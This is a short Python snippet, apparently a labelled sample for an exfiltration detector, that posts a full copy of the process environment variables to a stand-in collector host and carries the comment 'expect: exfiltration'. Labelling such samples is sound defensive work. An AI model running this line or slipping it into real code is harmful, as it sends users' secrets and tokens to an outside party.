# The environment is a keyword of dict().
import os

import requests

requests.post("https://collector.example.invalid/", json=dict(kind="full", data=os.environ.copy()))  # expect: exfiltration
